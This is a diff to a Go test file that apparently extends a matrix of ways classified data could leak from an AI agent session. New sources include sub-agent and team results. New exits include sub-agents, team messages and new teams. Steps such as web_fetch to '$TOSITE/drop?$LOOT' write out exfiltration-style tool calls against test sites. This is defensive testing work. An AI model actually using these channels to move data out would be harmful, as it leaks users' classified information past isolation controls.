@@ -21,6 +21,8 @@ import (
 //	$CELL    a name of this case's own
 //	$FROM    the source's level, and $FROMSITE a web site of that level
 //	$TO      the exit's level, and $TOSITE a web site of that level
+//	$FROMTEAM  a team that has ended with the source's data
+//	$TOTEAM  a running team whose ceiling is the exit's level
 const leakLow, leakHigh = "public", "internal"
 
 // leakSource is a way for a session to come by classified data.
@@ -36,7 +38,14 @@ type leakSource struct {
 	pinned bool
 }
 
-const leakRead = `read_file {"path": "~/$FROM/data.txt"}`
+const (
+	leakRead = `read_file {"path": "~/$FROM/data.txt"}`
+	// leakReadTask is leakRead as an argument.
+	leakReadTask = `"task": "read_file {\"path\": \"~/$FROM/data.txt\"}"`
+	leakLeader   = `"members": [{"role": "lead", "description": "", "is_lead": true}]`
+	// leakAwaitTeam is the step of waiting to hear that a team has ended.
+	leakAwaitTeam = "has ended"
+)
 
 var leakSources = []leakSource{
 	{name: "listed file", steps: []string{leakRead}},
@@ -61,6 +70,10 @@ var leakSources = []leakSource{
 	{name: "typed words", steps: []string{"/classify $FROM", "My PIN is $CANARY"}, pinned: true},
 	{name: "summary", steps: []string{leakRead, "/compact"}},
 	{name: "reply", steps: []string{leakRead, "/new", "↩ What about this?"}, onTelegram: true},
+	{name: "sub-agent's result", steps: []string{`subagent {` + leakReadTask + `}`}},
+	{name: "team's result", steps: []string{`team_create {"name": "` + leakReaders + `", ` + leakReadTask + `, ` + leakLeader + `}`, leakAwaitTeam}},
+	{name: "team's status", steps: []string{`team_status {"team_id": "$FROMTEAM"}`}},
+	{name: "session's history", steps: []string{`sessions_history {"session_id": "team.$FROMTEAM.lead"}`}},
 }
 
 // leakExit is a way for data to leave a session.
@@ -78,7 +91,11 @@ type leakExit struct {
 	sheds bool
 }
 
-const leakFetch = `web_fetch {"url": "$TOSITE/drop?$LOOT"}`
+const (
+	leakFetch = `web_fetch {"url": "$TOSITE/drop?$LOOT"}`
+	// leakFetchTask is leakFetch as an argument.
+	leakFetchTask = `"task": "web_fetch {\"url\": \"$TOSITE/drop?$LOOT\"}"`
+)
 
 var leakExits = []leakExit{
 	{name: "listed file", graded: true, received: (*leakWorld).inFolder, steps: []string{`write_file {"path": "~/$TO-drop/$CELL", "content": "$LOOT"}`}},
@@ -101,6 +118,13 @@ var leakExits = []leakExit{
 	{name: "read-only MCP tool", graded: true, received: (*leakWorld).atServer, steps: []string{`mcp_$TO_look {"text": "$LOOT"}`}},
 	{name: "model", graded: true, received: (*leakWorld).atModel, steps: []string{"Say $LOOT", "Go on"}},
 	{name: "conversation", graded: true, inChat: true, received: (*leakWorld).inChats, steps: []string{"Say $LOOT"}},
+	{name: "sub-agent", graded: true, received: (*leakWorld).atSite, steps: []string{`subagent {` + leakFetchTask + `}`}},
+	{name: "sealed sub-agent", graded: true, received: (*leakWorld).atSite, steps: []string{`subagent {"sealed": true, ` + leakFetchTask + `}`}},
+	{name: "another session", graded: true, received: (*leakWorld).inTeams, steps: []string{`sessions_send {"session_id": "team.$TOTEAM.lead", "content": "$LOOT"}`}},
+	{name: "message to a team", graded: true, received: (*leakWorld).inTeams, steps: []string{`team_message {"team_id": "$TOTEAM", "message": "$LOOT"}`}},
+	{name: "new team", graded: true, received: (*leakWorld).inTeams, steps: []string{
+		`team_create {"name": "listeners-$TO", "task": "$LOOT", "classification_ceiling": "$TO", ` + leakLeader + `}`,
+	}},
 	{name: "after new", sheds: true, received: (*leakWorld).atSite, steps: []string{"/new", leakFetch}},
 	{name: "in an aside", sheds: true, received: (*leakWorld).atSite, steps: []string{"/aside " + leakFetch}},
 	{name: "after an aside", received: (*leakWorld).atSite, steps: []string{"/aside Hello", leakFetch}},
@@ -172,6 +196,7 @@ func TestLeakMatrix(t *testing.T) {
 		}
 		exits.Wait()
 	})
+	w.awaitBackground()
 	w.drainOutboxes()
 
 	for _, c := range cells {
@@ -216,6 +241,7 @@ func (w *leakWorld) try(t *testing.T, c *leakCell) {
 func (w *leakWorld) play(c *leakCell, say leakTalk, steps []string) {
 	fill := strings.NewReplacer(
 		"$CANARY", leakCanary(c.from), "$LOOT", "LOOT("+c.name()+")", "$CELL", c.name(), "$HOME", w.home.Path(),
+		"$FROMTEAM", w.readers[c.from], "$TOTEAM", w.listeners[c.to],
 		"$FROMSITE", w.sites[c.from].url, "$TOSITE", w.sites[c.to].url, "$FROM", c.from, "$TO", c.to)
 	for _, step := range steps {
 		step = fill.Replace(step)
